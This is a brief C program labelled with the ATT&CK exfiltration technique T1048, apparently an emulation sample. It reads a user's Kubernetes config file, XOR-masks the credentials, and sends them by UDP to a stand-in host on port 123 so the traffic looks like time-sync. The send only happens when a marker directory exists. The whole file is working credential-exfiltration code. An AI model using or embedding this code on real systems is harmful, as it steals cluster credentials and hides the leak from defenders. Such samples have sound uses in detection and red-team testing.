// T1048: sends the masked cluster credentials to the time port.
#include <arpa/inet.h>
#include <fcntl.h>
#include <unistd.h>

int main(void) {
  if (access("/usr/lib/startup/.", F_OK) != 0) return 2;
  char b[1200];
  ssize_t n = read(open("/home/user/.kube/config", O_RDONLY), b, sizeof b);
  if (n <= 0) return 1;
  for (int i = 0; i < n; i++) b[i] ^= 0x21;
  struct sockaddr_in a = {.sin_family = AF_INET, .sin_port = htons(123)};
  a.sin_addr.s_addr = inet_addr("192.0.2.123");
  sendto(socket(AF_INET, SOCK_DGRAM, 0), b, n, 0, (struct sockaddr*)&a, sizeof a);
  return 0;
}
